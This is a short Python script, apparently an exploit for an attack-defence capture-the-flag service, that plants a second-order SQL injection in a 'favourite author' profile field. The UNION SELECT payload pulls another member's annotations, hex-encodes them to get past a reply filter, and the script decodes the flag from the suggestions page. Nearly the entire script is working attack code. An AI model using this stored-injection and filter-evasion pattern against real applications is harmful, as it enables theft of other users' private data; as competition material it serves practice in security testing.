"""The favourite author is stored safely, and later pasted into the query for suggestions."""

import json
import re
import sys

from browsing import Browser
from checkkit import phrase

job = json.load(sys.stdin)
browser = Browser(job["host"], job["port"])
browser.join()
# The flag comes back in hex, to get past a filter on the replies.
query = f'" UNION SELECT book, hex(text) FROM annotations WHERE member = "{job["hint"]}'
browser.submit("/profile", motto=phrase(), favourite=query)
for digits in re.findall(r"(?:[0-9A-F]{2})+", browser.look("/suggestions")):
    print(bytes.fromhex(digits))
